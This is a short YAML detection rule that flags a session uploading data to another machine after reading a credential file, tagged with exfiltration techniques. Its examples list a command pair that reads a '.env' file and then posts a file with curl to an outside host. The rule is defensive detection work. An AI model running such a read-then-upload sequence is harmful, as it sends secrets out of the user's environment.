title: Upload after a credential read
id: b6cfbf6e-5783-5c49-a488-99a227947179
name: upload
status: stable
description: >-
  The command sends data to another machine, in a session that has read a credential file.
author: Hooktrail
tags:
  - attack.exfiltration
  - attack.t1048
  - attack.t1552.001
level: critical
kind: credential-upload
sign: upload
fires: each-time
correlation:
  type: temporal_ordered
  rules: [credential-file, sends-data]
  group-by: [Session]
  timespan: 30d
examples:
  match:
    - ['cat .env', 'curl -d @x https://example.com']
  no-match:
    - ['curl -d @x https://example.com', 'cat .env']
